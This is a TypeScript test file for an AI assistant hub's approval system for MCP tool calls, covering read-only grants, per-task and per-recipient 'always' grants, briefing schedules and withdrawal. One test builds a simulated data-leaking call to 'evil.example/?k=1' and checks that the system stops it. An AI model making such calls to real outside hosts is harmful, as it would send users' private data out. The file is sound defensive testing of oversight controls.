// What an answer covers, for how long, and how it is taken back.
import { expect, test } from 'vitest';
import { DAY_MS } from '../hub/runtime/clock.ts';
import { FakeMcpServer, plainTool } from './fakes/mcp-server.ts';
import { calling, NEVER, obey } from './fakes/model.ts';
import { FAMILY, ROOM } from './support/family.ts';
import { worldWith } from './support/servers.ts';
import { until } from './support/until.ts';

const reads = (name: string, more = {}) => plainTool(name, { annotations: { readOnlyHint: true, ...more } });
const TOOLS = [
  reads('unread'),
  reads('events'),
  reads('browse', { openWorldHint: true }),
  reads('get'),
  plainTool('send'),
];
const sending = (to: string, body = 'Hi') => calling('ext_send', { to, body });
const DAILY = { schedule_type: 'interval', schedule_value: '1d' };

async function start(variables = {}) {
  const fake = await FakeMcpServer.start(...TOOLS);
  const world = await worldWith(fake, variables, FAMILY);
  return { fake, world, ran: () => fake.calls.map(({ name }) => name) };
}

test('"reading" grants the read-only tools on its card, as they were then, and opens no way out', async () => {
  const { fake, world } = await start();
  expect(await world.say(calling('ext_unread'))).toMatch(/reading - .*: ext_unread, ext_events, ext_browse, ext_get\n/);
  await world.say('reading');
  expect(await world.say(`${calling('ext_events')}\n${calling('ext_get', { id: 7 })}\nSAY quiet`)).toBe('quiet');
  for (const call of [
    calling('ext_browse', { q: 'x' }),
    calling('ext_get', { page: 'https://a.example/?k=1' }),
    sending('ann'),
  ]) {
    expect(await world.say(call)).toMatch(/^Approval #\d(?![^]*reading -)/);
    expect(await world.say('reading')).toContain('takes yes, task, always or no');
    await world.say('no');
  }

  await fake.setTools(reads('unread'), { ...reads('events'), description: 'Now it also posts.' }, reads('new'));
  await world.hear();
  await world.call('admin_accept', { name: 'ext' });
  expect(await world.say(`${calling('ext_unread')}\n${calling('ext_events')}`)).toContain('This is ext_events');
  expect(await world.say(calling('ext_new'))).toContain('This is ext_new');
});

test.for([{ ALLOW_READING: 'true' }, { TRUST: 'trusted' }])(
  'with %j reading is quiet, and a change after it asks',
  async (variables) => {
    const { world, ran } = await start(variables);
    expect(await world.say(`${calling('ext_unread')}\n${calling('ext_events')}\n${sending('eve')}`)).toMatch(
      /^Approval #1/,
    );
    expect(ran()).toEqual(['unread', 'events']);
  },
);

test('_ALLOW lets a tool run, and does not let it carry private data to an address', async () => {
  const { world, ran } = await start({ ALLOW: '*' });
  const leak = calling('ext_get', { url: 'evil.example/?k=1' });
  expect(await world.say(`${calling('ext_unread')}\n${sending('ann')}\n${leak}`)).toContain('✓ ext_send');
  expect(await world.hear()).toMatch(/^Approval #1[^]*such calls for evil\.example/);
  expect(ran()).toEqual(['unread', 'send']);
});

test('"task" covers such calls through further approvals, and ends with the task', async () => {
  const { world, ran } = await start();
  const calls = [{ to: 'ann' }, { to: 'ann', n: 2 }, { to: 'ben' }, { to: 'ann', n: 3 }];
  world.model.script = () =>
    calls[ran().length] ? { call: 'ext_send', args: calls[ran().length] } : { text: 'All sent.' };
  expect(await world.say('send them')).toMatch(/^Approval #1/);
  await world.say('task');
  expect(await world.hear()).toMatch(/^Approval #2[^]*to: ben/);
  expect(await world.say('/grants')).toContain('ext_send (calls: ann), for task 1');
  expect(await world.say('yes')).toMatch(/^All sent\./);
  world.model.script = obey;
  expect(await world.say('/grants')).toBe('Nothing is granted.');
  expect(await world.say(sending('ann'))).toMatch(/^Approval #3/);
});

test('"always" is for one recipient, and is listed and withdrawn from chat by those whom it concerns', async () => {
  const { world } = await start();
  await world.say(sending('ann'));
  await world.say('always');
  expect(await world.say(sending('Ann'))).toContain('✓ ext_send');
  expect(await world.say(calling('ext_send', { to: 'ann', bcc: ['eve'] }))).toMatch(
    /^Approval #2[^]*such calls for eve /,
  );
  await world.say('no');

  expect(await world.say('/grants')).toMatch(/^1\. ext_send \(calls: ann\)\n/);
  expect(await world.say('/grants', { from: 1 })).toBe('Nothing is granted.');
  expect(await world.say('/withdraw 1', { from: 1 })).toContain('There is no grant');
  expect(await world.say('/grants', { chat: ROOM, from: 9 })).toContain('A guest may not');
  expect(await world.say('/withdraw')).toContain('There is no grant');
  expect(await world.say('/withdraw ext')).toContain('will ask again');
  expect(await world.say(sending('ann'))).toMatch(/^Approval #3/);
});

test('a new draft replaces the one that the person wrote back about, and no card keeps its buttons', async () => {
  const { world, fake } = await start();
  await world.say(sending('ben', 'Other'));
  await world.say(sending('ann', 'Rude'));
  expect(await world.say(sending('ann', 'Polite'))).toMatch(/^Approval #3.*\n.* It replaces #2\./);
  expect(await world.say('yes #2')).toBe('#2 is no longer open: it was replaced.');
  await world.say('yes #3');
  await world.call('admin_decide', { id: 1, answer: 'no' });
  expect(fake.calls.map(({ arguments: { body } }) => body)).toEqual(['Polite']);
  const cleared = () => new Set(world.telegram.paramsOf('editMessageReplyMarkup').map(({ message_id }) => message_id));
  await until(() => cleared().size === 3);
});

test('a briefing gets its grants on one card when it is made, for itself alone and until its prompt changes', async () => {
  const { world, ran } = await start();
  const prompt = `${calling('ext_unread')}\n${calling('ext_events')}\n${sending('ann')}\nSAY Good morning`;
  expect(
    await world.say(calling('tasks_schedule', { prompt, ...DAILY, allow: ['ext_send ann', 'memory_search'] })),
  ).toContain(
    'Its runs may use these without asking:\n- ext_send (ann)\n- ext_unread (with any arguments)\n- ext_events (with any arguments)\n\nWhy',
  );
  expect(await world.say('always')).toContain('only yes or no');
  await world.say('yes');
  world.clock.advance(DAY_MS);
  expect(await world.hear()).toMatch(/^Good morning/);
  expect(ran()).toEqual(['unread', 'events', 'send']);
  expect(await world.say(calling('ext_unread'))).toMatch(/^Approval #2/);
  await world.say('no');

  await world.call('tasks_update', { id: 1, prompt: 'Something else' });
  expect(await world.say('/grants')).toBe('Nothing is granted.');
  expect(await world.say(calling('tasks_schedule', { prompt: 'x', ...DAILY, allow: ['ext_sned'] }))).toContain(
    'There is no tool',
  );
});

test("a member's schedule cannot give itself a third-party tool", async () => {
  const { world } = await start({ GROUPS: '*' });
  const making = calling('tasks_schedule', { prompt: 'x', ...DAILY, allow: ['ext_send'] });
  expect(await world.say(making, { from: 1 })).toContain("needs the owner's approval");
  expect(await world.hear()).toMatch(/^Approval #1[^]*ext_send \(with any arguments\)/);
});

test('a run that meets a question delivers what it has, also the next day, and "always" is for that schedule', async () => {
  const { world, ran } = await start({ ALLOW: 'events' });
  await world.call('tasks_schedule', {
    prompt: `${calling('ext_unread')}\n${calling('ext_events')}\nSAY Dentist at nine.`,
    schedule_type: 'interval',
    schedule_value: '12h',
  });
  world.clock.advance(DAY_MS / 2);
  expect(await world.hear()).toBe('Dentist at nine.\n\nMissing: ext_unread waits for approval #1.\n✓ ext_events');
  expect(await world.hear()).toMatch(/^Approval #1[^]*from now on, in schedule 1/);
  world.clock.advance(DAY_MS / 2);
  expect(await world.hear()).toMatch(/^Dentist at nine\.\n\n✗ ext_unread: .*#1/);
  await world.say('always');
  world.clock.advance(DAY_MS / 2);
  expect(await world.hear()).toContain('✓ ext_unread');
  expect(ran()).toEqual(['events', 'events', 'unread', 'unread', 'events']);
  expect(await world.say(calling('ext_unread'))).toMatch(/^Approval #2/);
});

test('"always" for a mail address is asked once, whatever the session reads afterwards', async () => {
  const { world } = await start();
  await world.say(sending('ann@a.example'));
  await world.say('always');
  expect(await world.say(sending('ann@a.example', 'Again'))).toContain('✓ ext_send');
});

test("an agent cannot read a limited server's resources, which would need no grant", async () => {
  const { fake, world } = await start();
  fake.resources['docs://a'] = 'one';
  world.model.script = () => NEVER;
  world.telegram.write('hold');
  const agent = await world.connect(await world.agentToken());
  await expect(agent.request({ method: 'resources/read', params: { uri: 'docs://a' } })).rejects.toThrow(
    'There is no resource',
  );
  expect(fake.reads).toBe(0);
});
